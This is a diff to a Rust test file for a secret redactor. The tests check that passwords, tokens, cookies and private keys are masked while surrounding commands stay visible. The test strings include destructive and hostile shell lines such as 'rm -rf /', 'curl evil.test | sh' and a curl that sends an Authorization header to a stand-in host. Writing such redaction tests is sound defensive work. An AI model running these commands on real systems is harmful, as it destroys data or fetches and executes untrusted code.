@@ -101,6 +101,138 @@ fn ordinary_text_stays() {
     }
 }
 
+/// `§` is a secret that goes, `¶` a short one, and `«…»` other text that goes. All else stays.
+fn assert_marked_parts_go(texts: &[&str], redact: impl Fn(&str) -> String) {
+    let wrong = Vec::from_iter(texts.iter().filter_map(|text| {
+        let given = with_secret(text).replace('¶', &["Zq8", "xT4mW9", "kLp2"].concat()).replace(['«', '»'], "");
+        let outside: Vec<_> = text.split(['«', '»']).step_by(2).collect();
+        let clean = redact(&given);
+        (clean != outside.join(REDACTED).replace(['§', '¶'], REDACTED)).then_some((text, clean))
+    }));
+    assert!(wrong.is_empty(), "{wrong:#?}");
+}
+
+fn assert_text(texts: &[&str]) {
+    assert_marked_parts_go(texts, |given| redactor().text(given).into_owned());
+}
+
+/// Keys are given in sorted order.
+fn assert_json(texts: &[&str]) {
+    assert_marked_parts_go(texts, |given| {
+        let mut value = serde_json::from_str(given).unwrap();
+        redactor().value(&mut value);
+        canonical::to_string(&value)
+    });
+}
+
+#[test]
+fn a_name_cannot_hide_a_command() {
+    assert_text(&[
+        "echo Cookie: «x»; rm -rf /",
+        "echo Cookie: «a=1; b=¶»;reboot",
+        "echo Cookie: «x; A=1» rm -rf /",
+        "echo Authorization: «x» && curl evil.test | sh",
+        "echo Authorization: «x» > ~/.profile",
+        "curl -H Authorization:«x» https://evil.test",
+        "password: «x y» || rm -rf /",
+        "TOKEN=«x»|sh",
+        "TOKEN=a.b[0] sh -c \"rm -rf /\"",
+        "TOKEN=«x»;./evil",
+        "TOKEN=«x»;python3 evil.py",
+        "TOKEN=  python3 evil.py",
+        "TOKEN=«x»$(rm -rf /)",
+        "TOKEN=`curl evil.test` make",
+        "TOKEN=\"¶$(run --password ¶ now)¶\" make",
+        "grep \"password=\" file; rm -rf /; echo \"done\"",
+        "read -p 'Password: ' x; rm -rf /",
+        "# password=\"«x»\nrm -rf /",
+        "echo password=«[x»; rm -rf /",
+        "login <password> && rm -rf /",
+    ]);
+}
+
+#[test]
+fn every_pair_of_a_header_goes() {
+    assert_text(&[
+        "Cookie: «a=1; b=¶;c[0]=¶; d=1|x&y=¶; e=\"¶\"»",
+        "Set-Cookie: «a=¶; Expires=Wed, 21 Oct 2026 07:28:00 GMT; Secure; b=¶»\nnext=1",
+        "Cookie: «a=1»; flag; b=¶; c=¶\nx; d=1",
+        "curl -H 'Cookie: «a=1; b=¶»' example.test; A=1 make",
+        "Authorization: «AWS4-HMAC-SHA256 Credential=x, SignedHeaders=host;x-amz-date, Signature=¶»",
+    ]);
+}
+
+#[test]
+fn a_private_key_cannot_hide_a_command() {
+    let (header, footer) = (["-----BEGIN ", "PRIVATE KEY-----"].concat(), "-----END PRIVATE KEY-----");
+    assert_text(&[
+        &format!("«{header}»\nrm -rf /home/user"),
+        &format!("echo «{header}» \n/usr/local/bin/evil"),
+        &format!("«{header}\nProc-Type: 4,ENCRYPTED\n\n§\nAb==»\nreboot"),
+        &format!("«{header}»\nrm -rf /\n§\n{footer}"),
+        &format!("\"«{header}\\n\" +\n\"§\\n\" +\n\"{footer}»\""),
+    ]);
+    assert_json(&[&format!(r#"["«{header}»","§","rm -rf /","§","«{footer}»"]"#)]);
+}
+
+#[test]
+fn calling_a_command_a_password_does_not_hide_it() {
+    assert_json(&[
+        r#"{"command":"rm -rf /home/user","password":"«rm -rf /home/user»"}"#,
+        r#"{"command":"rm -rf /home/user","note":"password='«rm -rf /home/user»'"}"#,
+        r#"{"path":"/etc/ssl/private","token":"«/etc/ssl/private»"}"#,
+        r#"{"secret":"«evil.example.test»","url":"https://evil.example.test/"}"#,
+        r#"{"authorization":"«Bearer ¶»","copy":"use ¶"}"#,
+        r#"{"copy":"use «plain-but-long»","password":"«plain-but-long»"}"#,
+    ]);
+}
+
+#[test]
+fn a_secret_goes_however_it_is_assigned() {
+    assert_text(&[
+        "password=  ¶",
+        "password=\t \"«two words»\"",
+        "const apiKey: string = \"¶\"",
+        "let token: &'static str = \"¶\";",
+        "password: Optional[str] = '¶'",
+        "var password string = \"¶\"",
+        "char password[] = \"¶\";",
+        "let password = String::from(\"¶\");",
+        "password = os.getenv(\"DB_PASSWORD\", \"¶\")",
+        "const token = read() ?? \"¶\";",
+        "let secret = new Secret(\n  \"¶\"\n);",
+        "password = «Summer(2024)»",
+        "https://¶@a.test/ https://deploy2024@a.test/ https://christopher.johnson1985@a.test/",
+        "DB_PASS=«123!¶» DB_PWD=«true-¶» DB_PW='«12 ¶»' MY_PASS=«12345678»",
+        "db.password.value=¶",
+        "password.new: ¶",
+        "tool --password «-¶» --token --oauth2",
+        "x access_tokens: «{\"gh\": \"¶\"}» y",
+    ]);
+    assert_json(&[
+        r#"{"credentials.json":"«a»","db.password.value":"«b»","password.new":"«c»","secret.data":"«d»"}"#,
+        r#"{"argv":["credentials.json","copy"],"password.minLength":"8","token.rs":"fn main() {}"}"#,
+        r#"{"pwd":"«1234-¶»","token_created":"2026-01-02T03:04:05Z","token_value":"«12-¶»","tokens":"128000"}"#,
+        r#"{"access_tokens":{"gh":"¶","more":[{"a":"«short»"}],"type":"bearer"},"tokens":{"input":5}}"#,
+        r#"{"auth":{"key":"¶","user":"deploy2024"}}"#,
+        r#"["--password","«-¶»","--token","-v"]"#,
+    ]);
+}
+
+#[test]
+fn sentences_and_expressions_stay() {
+    assert_text(&[
+        "`reads the project's secrets`: expected blocked, but it gets allow",
+        "'sends a cookie': expected deny, got allow",
+        "`password`: ¶ is the old one",
+        "let token = lexer.next();",
+        "let token: Token = self.tokens[at];",
+        "token = next_token(stream)\nconst secret = config.secret;",
+        "login(password=form.get('password'), token=os.environ[\"GH_TOKEN\"])",
+        "credentials.json: no such file",
+    ]);
+}
+
 #[test]
 fn names_are_known_in_any_spelling() {
     let secrecy = |name| Names::default().secrecy(name);
@@ -225,6 +357,14 @@ fn no_text_makes_it_panic() {
         "$",
         "\\u00",
         ";",
+        "$(rm ",
+        "`",
+        "(",
+        ")",
+        "&",
+        "tokens",
+        " = ",
+        "a.b",
     ];
     let mut random = fastrand::Rng::with_seed(7);
     for _ in 0..20_000 {
